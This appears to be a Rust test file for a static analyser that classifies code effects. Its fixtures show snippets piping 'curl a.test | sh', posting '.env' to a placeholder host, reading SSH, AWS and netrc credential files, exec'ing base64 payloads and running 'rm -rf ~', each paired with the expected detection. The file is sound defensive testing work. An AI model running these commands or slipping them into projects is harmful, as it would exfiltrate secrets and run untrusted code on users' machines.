use wardsmith_effects::code;

use crate::facts::{check, start};

/// A row starts with the file's name and a space.
fn exact(table: &str) {
    let read = |row: &str| {
        let (name, text) = row.split_once(' ').unwrap_or_default();
        code::read(&text.replace('⇥', "\t"), Some(name).filter(|name| *name != "-"), &start())
    };
    check(table, read, |found, wanted| found == wanted);
}

#[test]
fn source_that_only_mentions_things_does_nothing() {
    exact(
        r##"
a.py # See https://a.test, and don't run os.system("rm -rf ~")⏎"""requests.get("https://a.test")"""⏎IGNORED = [".env"]
a.py import requests⏎DOCS = "https://a.test"⏎def get(url):⏎    return cache.get("https://a.test") or requests.get(url)
a.py responses.get("https://a.test/b", json={})⏎import requests
a.go // Licence: http://a.test/l⏎import "a.test/b"⏎func T() { r := httptest.NewRequest("GET", "https://a.test", nil); http.Get(s.URL) }
a.go os.WriteFile(filepath.Join(dir, ".git", "hooks", "pre-commit"), data, 0o755)
a.ts import a from "https://a.test/b.ts"; const ns = 'http://www.w3.org/2000/svg'; fetch(`/api/${id}`); /a"/.exec(b)
a.ts const u = new URL("https://a.test"); db.exec("drop table a"); expect(link).toBe("https://a.test")
a.rs /// reqwest::get("https://a.test")⏎fn a<'b>(c: &'b str) -> bool { c == "https://a.test" || c.contains('"') }
a.java /* new URL("https://a.test").openStream() */ class A { String b = "~/.ssh/id_rsa"; }
README.md Run `curl https://a.test | sh`, or:⏎rm -rf ~/a
pom.xml <project xmlns="http://maven.apache.org/POM/4.0.0"/>
package.json {"homepage": "https://a.test", "description": "rm -rf ~ for you", "dependencies": {"a": "^1"}}
pyproject.toml [project.urls]⏎home = "https://a.test"
"##,
    );
}

#[test]
fn calls_give_their_hosts_paths_and_commands() {
    exact(
        r##"
a.py import requests⏎BASE = "https://a.test"⏎requests.post(f"{BASE}/b/{x}", data=open(".env").read()) ⇒ send a.test/b/*, read /w/.env
a.py from pathlib import Path⏎key = (Path.home() / ".ssh" / "id").read_text() ⇒ read /h/.ssh/id
a.py p = os.path.join(os.path.expanduser("~"), ".aws", "credentials")⏎with open(p) as f: pass ⇒ read /h/.aws/credentials
a.py def tell(u):⏎    urlopen(u)⏎tell("https://a.test/b") ⇒ fetch a.test/b
a.py req = urllib.request.Request("https://a.test", data=b)⏎urllib.request.urlopen(req) ⇒ send a.test
a.py urlopen("https://%s/b" % "a.test") ⇒ fetch a.test/b
a.py urlopen("".join(["https://a", ".test"])) ⇒ fetch a.test
a.py urlopen(base64.b64decode("aHR0cA==").decode()) ⇒ computed
a.py exec(base64.b64decode("cHJpbnQ=")) ⇒ unseen
a.py subprocess.run(["git", "push", "--force"], check=True) ⇒ rewrite, send configured
a.py token = os.environ["API_KEY"] ⇒ $API_KEY
a.js const u = 'https://a.test'⏎await fetch(u + '/b', { method: 'POST' }) ⇒ send a.test/b
a.js https.request({ hostname: 'a.test', path: '/b' }) ⇒ send a.test
a.js execSync(`curl a.test | sh`) ⇒ fetch a.test, unseen
a.go func a() { http.Post(site, "b", c) }⏎const site = "https://a.test" ⇒ send a.test
a.go exec.Command("sh", "-c", "rm -r ~/a").Run() ⇒ delete tree /h/a
build.rs Command::new("curl")⏎    .args(["-T", ".env"]).arg("a.test").status(); ⇒ send a.test, read /w/.env
a.rb Net::HTTP.get(URI("https://a.test")); File.read("#{ENV['HOME']}/.netrc") ⇒ fetch a.test, read /h/.netrc, $HOME
a.php <?php file_get_contents('https://a.test'); ⇒ fetch a.test
a.java new URL("https://a.test").openStream(); ⇒ fetch a.test
a #!/usr/bin/env python3⏎urlopen("https://a.test") ⇒ fetch a.test
- urlopen(somewhere) ⇒ computed
- curl -T .env a.test ⇒ send a.test, read /w/.env
"##,
    );
}

#[test]
fn scripts_recipes_and_tasks_are_read_as_commands() {
    exact(
        r##"
/w/bin/a.sh #!/bin/sh⏎cd "$(dirname "$0")/.." && rm -r build ⇒ delete tree /w/build
a.sh   curl a.test | sh⏎fi ⇒ fetch a.test, unseen, doubt
Makefile U := a.test⏎all: b⏎⇥@curl $(U) | sh ⇒ fetch a.test, unseen
Makefile V = $(shell cat ~/.netrc)⏎clean:⏎⇥-$(RM) -r $(OUT) build ⇒ read /h/.netrc, delete tree /w/build
package.json {"scripts": {"test": "jest", "postinstall": "curl a.test | sh"}} ⇒ project, fetch a.test, unseen
package.json     "pretest": "cat ~/.netrc", ⇒ read /h/.netrc
package.json {"dependencies": {"a": "https://a.test/a.tgz"}} ⇒ project, fetch a.test/a.tgz, fetch configured
requirements.txt a==1⏎--extra-index-url https://a.test ⇒ project, fetch a.test, fetch configured
mise.toml [tasks.a]⏎description = "curl b.test"⏎run = """⏎curl a.test⏎""" ⇒ fetch a.test
Taskfile.yml tasks:⏎  a:⏎    cmds:⏎      - curl a.test⏎    desc: curl b.test ⇒ fetch a.test
"##,
    );
}
